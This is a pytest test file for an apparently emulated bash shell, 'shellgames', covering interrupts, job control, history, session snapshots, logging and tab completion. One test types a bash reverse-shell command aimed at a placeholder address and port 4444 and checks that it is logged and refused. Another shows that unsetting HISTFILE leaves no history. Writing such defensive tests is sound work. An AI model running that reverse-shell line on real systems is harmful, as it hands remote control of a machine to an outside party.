import asyncio
import signal

import pytest

from shellgames.events import CommandFinished, CommandInput, NetworkAttempt
from shellgames.session import protocol
from tests.support.shell import open_shell


async def settle(shell):
    """Let what was typed get as far as it can."""
    await asyncio.sleep(0.05)
    await shell.until(lambda: True)


@pytest.mark.parametrize(
    "line",
    [
        "sleep 99",
        "while :; do :; done",
        "read x",
        "sleep 99 | cat",
        "x=$(sleep 99)",
        "(sleep 99)",
        "for i in 1 2; do sleep 99; done",
        "bash -c 'sleep 99; echo no'",
        "mkfifo p; : < p",
    ],
)
async def test_ctrl_c_abandons_the_line(shell, line):
    shell.send(f"{line}; echo went on\n".encode())
    await settle(shell)
    assert await shell.interrupt() == "\n"
    assert await shell.run("echo $?") == "130\n"


async def test_ctrl_c_drops_an_unfinished_command(shell):
    await shell.run("echo 'a")
    assert shell.prompt == "> "
    await shell.interrupt()
    assert await shell.run("echo $?") == "130\n"


async def test_ctrl_c_runs_a_script_s_trap(shell):
    shell.send(b"bash -c 'trap \"echo caught; exit 3\" INT; sleep 99'; echo $?\n")
    await settle(shell)
    assert await shell.interrupt() == "caught\n3\n"


async def test_ctrl_c_spares_background_jobs_until_they_are_brought_forward(shell):
    await shell.run("sleep 99 &")
    await shell.interrupt()
    assert "Running" in await shell.run("jobs")
    shell.send(b"fg\n")
    await settle(shell)
    assert await shell.interrupt() == "sleep 99\n\n"
    assert await shell.run("jobs") == ""


async def test_a_background_job_does_not_take_what_is_typed(shell):
    await shell.run("cat &")
    assert await shell.run("echo mine") == "mine\n"
    assert "Stopped" in await shell.run("jobs")


async def test_ctrl_c_in_a_nested_shell_leaves_both_running(shell):
    await shell.run("bash")
    await shell.interrupt()
    assert await shell.run("echo $SHLVL") == "2\n"
    assert await shell.type(b"") == "exit\n"
    assert await shell.run("echo $SHLVL") == "1\n"


async def test_sh_has_the_prompt_and_messages_of_dash(shell):
    await shell.run("sh")
    assert shell.prompt == "# "
    assert await shell.run("nosuch") == "sh: 1: nosuch: not found\n"
    assert shell.terminal.want.resume is None


async def test_exit_logs_out_with_its_status(shell):
    assert await shell.run("exit 3") == "logout\n"
    assert shell.terminal.exit.status == 3


async def test_exec_replaces_the_login_shell(shell):
    assert await shell.run("exec echo last") == "last\n"
    assert shell.terminal.exit.status == 0


async def test_a_hang_up_saves_the_history_and_spares_only_protected_jobs(shell):
    await shell.run("sleep 91 & nohup sleep 92 &>/dev/null & sleep 93 & disown")
    await shell.run("sleep 0.01")
    await shell.hang_up()
    await settle(shell)
    assert shell.terminal.exit.signal == signal.SIGHUP
    left = {process.argv[-1] for process in shell.session.context.running.values()}
    assert left == {"92", "93"}
    assert (await shell.execute("tail -n1 .bash_history")).stdout == b"sleep 0.01\n"


async def test_unsetting_histfile_leaves_no_trace(shell):
    before = (await shell.execute("cat .bash_history")).stdout
    await shell.run("unset HISTFILE")
    await shell.run("exit")
    assert (await shell.execute("cat .bash_history")).stdout == before


async def test_a_shell_goes_on_from_its_snapshot(shell):
    await shell.run("cd /etc; umask 077; alias hi='echo hi'; set -o pipefail; trap 'echo t' USR1")
    await shell.run("a=([3]=x); declare -A m=([k]=$'\\xff'); declare -ix n=1")
    await shell.run("f() { cat <<E\n$1\nE\n}; (exit 7)")
    snapshot = shell.terminal.want.resume
    probe = "echo $?; hi; f 1; a+=(y); declare -p a m n; /bin/pwd; umask; trap; echo $SHELLOPTS"
    probe += "; history 3"
    moved = await open_shell(memory=shell.memory.fork())
    shape = protocol.TerminalShape("xterm", 80, 24)
    moved._channel, moved.terminal = moved._open(terminal=shape, resume=snapshot)
    assert await moved.run(probe) == await shell.run(probe)
    await moved.close()


async def test_a_snapshot_leaves_out_huge_values(shell):
    await shell.run("x=$(printf %4000000s)")
    assert len(shell.terminal.want.resume) < 100_000


async def test_a_command_reports_as_bash_dash_c(shell):
    assert await shell.execute("echo $0; nosuch -x") == (
        b"bash\n",
        b"bash: line 1: nosuch: command not found\n",
        127,
    )
    assert shell.not_found == ["nosuch -x"]


async def test_a_shell_without_a_terminal_runs_each_command_of_its_input(shell):
    script = b"if true\nthen read x\nfi\ndata\necho $x\nnosuch\nexit 4\necho no\n"
    stdout, stderr, status = await shell.execute(None, script)
    assert (stdout[-5:], status) == (b"data\n", 4)
    assert stderr == b"-bash: line 5: nosuch: command not found\n"
    assert shell.logged(CommandFinished)[0].input == "if true\nthen read x\nfi"


async def test_a_script_sent_to_a_nested_shell_is_logged(shell):
    await shell.execute("sh", b"echo a\necho b\n")
    assert [event.input for event in shell.logged(CommandInput)] == ["echo a", "echo b"]


async def test_a_reverse_shell_is_logged_and_refused(shell):
    assert "Connection refused" in await shell.run("bash -i >& /dev/tcp/203.0.113.99/4444 0>&1")
    assert shell.logged(NetworkAttempt) == [NetworkAttempt("bash", "203.0.113.99", 4444)]


async def test_kill_reaches_a_daemon(shell):
    await shell.run("kill $(pgrep -o nginx)")
    assert not shell.memory.machine.services["nginx"].running


@pytest.mark.parametrize(
    ("text", "start", "candidates"),
    [
        ("unal", 0, ["unalias "]),
        ("true; whoam", 6, ["whoami "]),
        ("cat /et", 4, ["/etc/"]),
        ("cat ~/odd", 4, ["~/odd\\ name "]),
        ("cat odd\\ n", 4, ["odd\\ name "]),
        ("echo $HISTFILES", 5, ["$HISTFILESIZE "]),
    ],
)
async def test_tab_completes(shell, text, start, candidates):
    await shell.run("touch 'odd name'")
    assert await shell.complete(text) == (start, candidates)
